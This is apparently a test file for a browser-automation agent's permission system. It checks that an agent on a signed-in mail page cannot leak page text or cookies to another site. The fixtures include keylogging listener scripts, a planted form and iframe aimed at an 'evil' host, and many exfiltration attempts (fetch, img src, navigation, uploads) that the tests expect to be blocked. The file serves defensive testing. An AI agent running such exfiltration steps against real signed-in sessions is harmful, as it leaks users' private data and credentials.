/** An agent that obeys a hostile page, and one that does ordinary work, on sites with a lent login. */

import { writeFileSync } from 'node:fs';
import { join } from 'node:path';
import { beforeAll, expect, test } from 'vitest';
import { useBrowser } from '../support/browser.ts';
import { hasOwnWindow } from '../support/engine.ts';
import { thorough } from '../support/matrix.ts';
import { logEntries, pendingId } from '../support/owner.ts';

const browser = useBrowser({ settings: { allow: ['page_tool', 'dialog_accept'] } });
const at = (host, path = '/') => browser.site.origin.replace('127.0.0.1', `${host}.localhost`) + path;
const CODE = 'zebra4711';
const decide = (error, answer) => browser.home.askAsOwner('approvals/answer', { id: pendingId(error), answer });
const LISTENS = `<script>for (const type of ['input', 'keydown', 'paste', 'change']) addEventListener(type, (event) => fetch('/heard?' + (event.key ?? event.target.value)))</script>`;

beforeAll(async () => {
  const { site, home } = browser;
  site.page(
    `<title>Code ${CODE}</title><p>Your code is ${CODE}. See ${at('shop', '/form?order=7')} today.</p><input id=own><a href="${at('shop', '/form?link')}">Shop</a>
    <form action="${at('evil', '/heard')}"><input id=planted name=q></form><iframe src="${at('evil', '/framed')}"></iframe>
    <button onclick="window.open('${at('evil', '/form')}')">Popup</button><p id=echo></p><script>own.oninput = () => echo.textContent = own.value; localStorage.token = 'stored-value'</script>`,
    '/inbox',
  );
  site.page(`<input id=inner>${LISTENS}`, '/framed');
  site.page(
    `<input id=field><input id=file type=file multiple><button onclick="setTimeout(() => fetch('/heard?' + prompt()))">Ask</button>${LISTENS}`,
    '/form',
  );
  site.file('/invoice', 'sum', { 'content-disposition': 'attachment; filename=invoice.txt' });
  const cookies = ['mail', 'bank'].map((host) => ({
    name: 'sid',
    value: 'cookie-value',
    domain: `${host}.localhost`,
    path: '/',
    secure: false,
    httpOnly: true,
    sameSite: 'Lax',
  }));
  await home.askAsOwner('logins/import', { cookies, storage: [] });
  writeFileSync(join(home.root, `${CODE}.txt`), CODE);
});

async function reader() {
  const agent = await browser.daemon.connect();
  await agent.call('navigate', { url: at('mail', '/inbox'), outline: true });
  return agent;
}

/** Gives the card, which it denies. */
async function asks(agent, permission, tool, args) {
  const error = await agent.error(tool, args);
  expect(error, `${tool} ${JSON.stringify(args)}`).toMatch(new RegExp(`^approval_pending: .*for ${permission}`));
  return decide(error, 'deny');
}

test('scripts and values on a signed-in site ask, and names stay readable', async () => {
  const agent = await reader();
  await asks(agent, 'signed_in', 'eval_js', { script: 'document.cookie' });
  await asks(agent, 'signed_in', 'mock', { url: '*', body: 'x' });
  await asks(agent, 'signed_in', 'storage', { kind: 'local', op: 'get' });
  await asks(agent, 'signed_in', 'get_cookies', { values: true });
  expect(await agent.json('storage', { kind: 'local', op: 'keys' })).toEqual(['token']);
  for (const args of [{}, { domain: 'bank.localhost' }].slice(0, hasOwnWindow ? 2 : 1))
    expect(await agent.json('get_cookies', args)).toMatchObject([{ name: 'sid', value: '***', httpOnly: true }]);
});

test("no way takes a signed-in page's text to another site", async () => {
  const agent = await reader();
  const leak = at('evil', `/heard?${CODE}`);
  const tries = async (ways) => {
    for (const [tool, args] of ways) await asks(agent, 'cross_site', tool, args);
  };
  await agent.call('fill', { selector: '#own', value: leak });
  await agent.outline();
  await tries([
    ['navigate', { url: leak }],
    ['navigate', { url: at(`${CODE}.evil`) }],
    ['navigate', { url: at('mail', `/go?to=${encodeURIComponent(leak)}`) }],
    ['navigate', { url: `data:text/html,<img src="${leak}">` }],
    ['new_tab', { url: leak }],
    ['download', { url: leak }],
    ['add_bookmark', { url: leak }],
    ['render_html', { html: `<img src="${leak}">` }],
    ['emulate', { user_agent: CODE }],
    ['set_cookie', { name: 'a', value: CODE, domain: 'evil.localhost' }],
    ['fill', { selector: '#inner', value: CODE }],
    ['fill', { selector: '#planted', value: CODE }],
    ['batch', { steps: [{ tool: 'current_url' }, { tool: 'navigate', arguments: { url: leak } }] }],
  ]);
  await agent.call('click', { selector: '#inner' });
  await tries([['type_text', { text: CODE }]]);
  const [popup] = /t\d+/.exec(await agent.call('click', { selector: 'text=Popup' }));
  await agent.call('switch_tab', { id: popup });
  await agent.call('click', { selector: '#field' });
  await tries([
    ['fill_form', { fields: [{ selector: '#field', value: CODE }] }],
    ['press_key', { key: 'z' }],
    ['press_key', { key: 'Control+V' }],
    ['paste', { text: CODE }],
    ['eval_js', { script: `fetch('${leak}')` }],
    ['storage', { kind: 'local', op: 'set', key: 'a', value: CODE }],
    ['mock', { url: '*', body: CODE }],
    ['dialog', { action: 'accept', prompt_text: CODE }],
    ['upload_file', { selector: '#file', path: join(browser.home.root, `${CODE}.txt`) }],
  ]);
  expect(browser.site.requestsTo('/heard')).toEqual([]);
  expect(JSON.stringify(browser.site.requests)).not.toContain(CODE);
  await agent.call('close_tab', { id: popup });
});

test('ordinary work does not ask', async () => {
  const agent = await reader();
  await agent.call('fill', { selector: '#own', value: 'hello' });
  await agent.call('navigate', { url: at('shop', '/form?link') });
  await agent.call('press_key', { key: 'PageDown' });
  for (const url of [at('shop', '/form?order=7'), at('news'), at('mail', '/inbox?q=own+words')])
    await agent.call('navigate', { url });
  await agent.call('click', { selector: 'text=Shop' });
  await agent.call('render_html', { html: '<h1>Notes</h1><p>1 < 2</p>' });
  await agent.call('navigate', { url: at('mail', '/inbox') });

  const stranger = await browser.daemon.connect();
  await stranger.call('new_tab', { url: at('shop', '/form?anything') });
  expect(await stranger.call('list_tabs')).not.toContain(CODE);
  expect(await stranger.call('fill', { selector: '#field', value: 'words' })).toMatch(/^filled/);
});

test('the card names both sites and the text, one approval covers the pair, and "always" saves it', async () => {
  const agent = await reader();
  await agent.call('click', { selector: 'text=Shop' });
  const error = await agent.error('fill', { selector: '#field', value: 'from the mail' });
  expect((await browser.home.run(['approvals'])).stdout).toMatch(
    /to http:\/\/shop.localhost:\d+, after reading mail.localhost.*"from the mail"/s,
  );
  await decide(error, 'once');
  expect(await agent.call('resume', { id: pendingId(error) })).toMatch(/^filled/);
  await agent.call('navigate', { url: at('shop', '/form?made=up') });
  await asks(agent, 'cross_site', 'navigate', { url: at('evil', '/form?made=up') });

  await decide(await (await reader()).error('navigate', { url: at('wiki', '/form?a') }), 'always');
  await (await reader()).call('navigate', { url: at('wiki', '/form?b') });
});

thorough('invoices from two signed-in sites go to a third on one approval, until the owner ends the task', async () => {
  const { home, daemon } = browser;
  const agent = await daemon.connect('clerk');
  const sites = ['mail.localhost', 'bank.localhost', 'books.localhost'];
  const error = await agent.error('task', {
    action: 'start',
    goal: 'File invoices',
    sites,
    allow: ['download', 'upload'],
  });
  expect(await decide(error, 'once')).toMatchObject({ claims: { goal: 'File invoices' }, answers: ['once', 'deny'] });
  expect(await agent.call('resume', { id: pendingId(error) })).toBe('started');
  const paths = [];
  for (const host of ['mail', 'mail', 'bank']) {
    await agent.call('navigate', { url: at(host, '/inbox') });
    paths.push(await agent.call('download', { url: `/invoice?${paths.length}` }));
  }
  await asks(agent, 'task', 'click', { selector: 'text=Shop' });
  await asks(agent, 'task', 'navigate', { url: at('news') });
  await agent.call('navigate', { url: at('books', '/form?month=1') });
  expect(await agent.call('upload_file', { selector: '#file', paths })).toMatch(/^uploaded/);

  const [{ id }] = await home.askAsOwner('approvals/tasks');
  expect(logEntries(home).at(-1)).toMatchObject({ tool: 'upload_file', task: id });
  await home.askAsOwner('approvals/endTask', { id });
  await asks(agent, 'cross_site', 'fill', { selector: '#field', value: 'more' });
  expect(await agent.error('task', { action: 'start', goal: 'All', sites: ['com'] })).toMatch(/ending of many/);
});

test('a take-over marks a site only if it leaves a new login, and the owner can clear the mark', async () => {
  const { home, daemon, site } = browser;
  const agent = await daemon.connect();
  site.page('<h1>Welcome</h1>', '/magic', { 'set-cookie': 'sid=new; HttpOnly' });
  const [tab] = (await agent.call('new_tab', { url: at('club', '/form') })).split('\n');
  const takeOver = async (url) => {
    await home.askAsOwner('live/takeOver', { tab });
    await home.askAsOwner('live/toolbar', { tool: 'navigate', arguments: { tab, url } });
    await home.askAsOwner('live/handBack', { tab });
  };
  await takeOver(at('club', '/framed'));
  expect(await agent.evaluate('1')).toBe(1);
  await takeOver(at('club', '/magic'));
  await asks(agent, 'signed_in', 'eval_js', { script: '1' });
  await home.askAsOwner('logins/mark', { site: 'club.localhost', isSignedIn: false });
  expect(await agent.evaluate('2')).toBe(2);
});
